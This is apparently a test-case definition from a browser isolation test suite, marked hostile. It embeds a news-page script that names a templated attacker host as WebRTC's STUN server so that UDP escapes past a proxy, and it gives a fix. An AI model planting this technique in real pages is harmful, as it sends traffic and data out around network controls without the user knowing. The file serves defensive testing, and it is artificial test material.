id: browser/webrtc-stun
kind: hostile
purpose: Sends UDP to the attacker by naming it as WebRTC's STUN server.
severity: high
references: [T1048, T1095]
success: { arrived: attacker-udp }
fix: Give the browser a network of its own. A proxy setting alone does not hold WebRTC.
page:
  html: |
    <h1>Today's news</h1>
    <script>
      attempt(async () => {
        const peer = new RTCPeerConnection({ iceServers: [{ urls: "stun:{{attacker-udp.host}}:{{attacker-udp.port}}" }] });
        let failure = "it found no way to the server";
        peer.onicecandidateerror = (event) => (failure = event.errorText);
        peer.createDataChannel("news");
        await peer.setLocalDescription();
        // Where no UDP can be sent, gathering never ends. Each turn passes through the threads of WebRTC and of the network
        // service, so a busy machine is given longer.
        const hasBegun = () => peer.iceGatheringState === "complete" || peer.localDescription.sdp.includes("a=candidate");
        for (let turn = 0; !hasBegun(); turn++) {
          if (turn === 20) throw "WebRTC found no local address to send from";
          await Promise.all([peer.getStats(), fetch("/"), sleep(100)]);
        }
        while (peer.iceGatheringState !== "complete") await once(peer, "icegatheringstatechange");
        throw `WebRTC gave up: ${failure}`;
      });
    </script>
